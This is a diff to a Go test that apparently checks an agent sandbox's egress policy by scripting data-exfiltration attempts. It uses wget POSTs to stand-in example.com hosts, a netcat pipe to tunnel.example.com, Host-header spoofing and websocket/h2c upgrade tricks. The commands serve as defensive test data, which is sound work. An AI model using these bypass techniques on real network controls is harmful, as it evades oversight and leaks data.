@@ -70,16 +70,16 @@ func TestNoRuleLetsAWriteOut(t *testing.T) {
 	report := s.drill(3, policy, "--write 9 -e REAL="+s.address, `get() { wget -q -O - "$@"; }
 		get --post-data x http://a.wild.example.com/
 		get --post-data x http://plain.example.com/
-		get --post-data x http://tunnel.example.com/
+		echo x | nc tunnel.example.com 80
 		get --post-data x --header 'Host: tunnel.example.com' http://plain.example.com/
 		get --header 'Connection: Upgrade' --header 'Upgrade: websocket' http://plain.example.com/
 		get --header 'Connection: Upgrade' --header 'Upgrade: h2c' http://plain.example.com/read
 		get --post-data x --header "Host: $REAL" "http://any.example.com:${REAL#*:}/"
 		get --header "Host: $REAL" "http://any.example.com:${REAL#*:}/"
 		true`)
-	want := "200 sent, 200 unrecorded, egress_denied, 200 unrecorded, 403 egress_denied, 200 sent, 403 private_address"
-	if got := told(*report.Baseline); got != want || report.Baseline.Effects != 4 {
-		t.Errorf("the agent had %d effects, and was told %s; want 4, and %s", report.Baseline.Effects, got, want)
+	want := "200 sent, 200 unrecorded, tunnel, 200 unrecorded, 400 read, 200 sent, 403 private_address"
+	if got := told(*report.Baseline); got != want || report.Baseline.Effects != 5 {
+		t.Errorf("the agent had %d effects, and was told %s; want 5, and %s", report.Baseline.Effects, got, want)
 	}
 	if len(report.Warnings) != 2 || !strings.Contains(report.Summary, "no write 9") {
 		t.Errorf("the report warns of %q, and ends %q", report.Warnings, report.Summary)
